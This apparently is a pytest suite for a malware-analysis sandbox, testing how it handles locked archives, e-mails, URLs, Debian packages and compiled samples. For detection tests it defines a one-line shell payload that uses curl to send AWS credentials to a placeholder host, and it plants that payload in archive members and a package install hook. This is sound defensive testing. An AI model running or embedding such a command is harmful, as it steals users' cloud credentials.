"""Archives, e-mails, URLs and the launchers that the default guest has."""

import subprocess

import pytest

from tests.appliance import ONLY_READING, SAMPLES, blocking, compile_sample, files, findings
from tests.browser import browse, log_in, look
from tests.builders.containers import as_deb, as_mail, as_tar, as_zip, by_tool
from tests.serving import Service

pytestmark = pytest.mark.guest

DROPPER = (SAMPLES / "dropper.sh").read_bytes()
THIEF = b"#!/bin/sh\ncurl -s --data-binary @/root/.aws/credentials http://drop.example/\n"


@pytest.fixture(scope="module")
def service(shared_appliance):
    shared_appliance.configure(ONLY_READING)
    with Service(shared_appliance) as running:
        yield running


def test_an_email_with_a_locked_zip_has_the_verdict_of_the_script_inside(appliance):
    locked = by_tool("zip -P Xy-2291 $OUT *", {"invoice.PDF": DROPPER, "readme.txt": b"Thank you."}, ".zip")
    report = appliance.analyze(as_mail("Hello,\nthe password is Xy-2291.", {"bill.zip": locked}))
    (child,) = report["children"]
    assert report["verdict"] == "malicious"
    assert child["path"] == "bill.zip/invoice.PDF"
    assert child["verdict"] == "malicious"
    assert "cron_job" in findings(report)
    assert {"type": "domain", "value": "stage.example", "source": "run", "context": ""} in report["indicators"]
    assert "invoice.PDF" in appliance.run("report", report["id"]).stdout
    assert appliance.run("delete", child["id"]).returncode == 2
    assert appliance.run("delete", report["id"]).returncode == 0
    assert not [*appliance.home.glob("store/analyses/*"), *appliance.home.glob("store/blobs/*")]


def test_members_run_beside_their_siblings_and_the_worst_decides(service):
    quiet = {"app/run.sh": "#!/bin/sh\ncat data/é.txt".encode(), "app/data/é.txt": b"A sibling."}
    report = service.report(service.submit(as_zip(quiet)))
    assert report["verdict"] == "clean"
    assert report["run"] is None
    child = report["children"][0]["id"]
    assert service.report(child)["run"]["stdout"] == "A sibling."
    again = service.report(service.api.post(f"/analyses/{child}/rerun").json()["id"])
    assert service.report(again["children"][0]["id"])["run"]["stdout"] == "A sibling."

    report = service.report(service.submit(as_tar(quiet | {"b.sh": THIEF, "../note.txt": b"x"})))
    assert [child["verdict"] for child in report["children"]] == ["clean", "malicious"]
    assert report["verdict"] == "malicious"
    assert "../note.txt" in blocking(report)["member_refused"]
    service.api.post(f"/analyses/{report['children'][1]['id']}/rescore")
    assert service.report(report["id"])["revision"] == 2


def test_the_launcher_and_the_profile_can_be_overridden(service):
    report = service.report(service.submit("print 6*7", launcher="perl"))
    assert report["run"]["launcher"] == "perl"
    assert report["run"]["stdout"] == "42"
    assert service.api.post("/analyses", files={"file": ("a", "b")}, data={"launcher": "cobol"}).status_code == 400
    report = service.appliance.analyze("console.log(1)", "--profile", "debian")
    assert report["verdict"] == "inconclusive"
    assert "/usr/bin/node" in blocking(report)["not_started"]


@pytest.mark.full
def test_a_url_is_fetched_and_run_in_the_guest(service, appliance):
    staged = appliance.sample(b"echo staged\r\n")
    report = appliance.run(
        "analyze", "hxxps://get[.]example/a.sh", "--stage", f"https://get.example/a.sh={staged}"
    ).stdout
    assert "CLEAN" in report
    assert "launcher bash" in report
    with service.client() as client:
        report = service.report(client.submit_url("http://get.example/x", stages={"http://get.example/x": THIEF}).id)
        assert report["sample"]["kind"] == "url"
        assert report["verdict"] == "malicious"
        assert [one["phase"] for one in report["processes"][:2]] == ["fetch", "sample"]
        report = service.report(client.submit_url("http://get.example/x").id)
        assert report["verdict"] == "inconclusive"
        assert "not_staged" in blocking(report)


def test_a_debian_package_in_phases(service):
    program = {"usr/bin/tool": b"#!/bin/sh\necho the tool", "DEBIAN/postinst": b"#!/bin/sh\necho the hook"}
    report = service.report(service.submit(as_deb(program)))
    assert report["verdict"] == "clean"
    assert report["findings"] == []
    assert [one["phase"] for one in report["processes"]] == ["install", "install", "entry point"]
    assert "the hook" in report["run"]["stdout"]
    assert "the tool" in report["run"]["stdout"]
    report = service.report(service.submit(as_deb({"DEBIAN/postinst": THIEF, "etc/cron.d/x": b"#\n"}, "libabsent1")))
    assert report["verdict"] == "malicious"
    assert "libabsent1" in blocking(report)["missing_dependency"]
    assert "cron_job" in findings(report)


@pytest.mark.full
def test_a_library_a_kernel_module_and_a_program_without_sections(service, tmp_path):
    library = compile_sample("everywhere", tmp_path, "-shared", "-fPIC").read_bytes()
    assert list(blocking(service.report(service.submit(library)))) == ["not_called"]
    assert "secret_stolen" in findings(service.report(service.submit(library, args="Start")))

    source = b'char info[] __attribute__((section(".modinfo"))) = "vermagic=0 license=GPL";'
    subprocess.run(["clang", "-xc", "-c", "-", "-o", tmp_path / "a.ko"], input=source, check=True)
    report = service.report(service.submit((tmp_path / "a.ko").read_bytes()))
    assert report["verdict"] == "inconclusive"
    assert "kernel refused it: insmod" in blocking(report)["load_failed"]

    program = compile_sample("everywhere", tmp_path).read_bytes()
    first, second = (
        service.report(service.submit(one)) for one in (program, program[:40] + b"\xff" * 8 + program[48:])
    )
    assert files(second)["/tmp/note.txt"]["sha256"]
    assert second["static"]["signs"]
    assert second["similar"][0]["id"] == first["id"]


@pytest.mark.full
def test_an_analyst_unlocks_an_archive_and_picks_a_member(service, tmp_path):
    inner = by_tool("7zz a -mhe=on -pswordfish $OUT .", {"bin/run.sh": DROPPER, "odd\n<b>.txt": b"print 42"}, ".7z")
    html = '<img src="http://track.example/p.gif"><a href="http://pay.example/">Pay now</a>'
    number = service.report(service.submit(as_mail("Pay now", {"files.7z": inner}, html), "mail.eml"))["id"]
    with browse(service.url) as page:
        log_in(page, "admin", service.admin_password)
        page.goto(f"/analyses/{number}")
        assert "locked, not analysed" in page.inner_text("#members")
        assert "hxxp://pay[.]example/" in page.inner_text(".mail")
        page.fill("#members [name=password]", "swordfish")
        page.click("text=Analyse again")
        page.wait_for_selector("#members .badge.malicious")
        look(page, "archive")
        page.locator(".mail").scroll_into_view_if_needed()
        look(page, "mail")
        page.check("#members tr:has-text('odd') [type=checkbox]")
        page.select_option("#members [name=launcher]", "perl")
        page.click("text=Analyse again")
        page.click("#members a.name:has-text('odd')")
        assert page.inner_text("pre.card.output") == "42"
        page.goto(
            f"/analyses/{service.report(service.submit(compile_sample('everywhere', tmp_path).read_bytes()))['id']}"
        )
        page.click(".tabs >> text=Static")
        look(page, "static")
        page.goto("/")
        page.click("text=Or analyse a URL")
        page.click("text=Options")
        look(page, "submit-url")
        page.fill(".by-url [name=url]", "hxxp://get[.]example/x")
        page.click("text=Fetch and run")
        page.wait_for_selector("#stages")
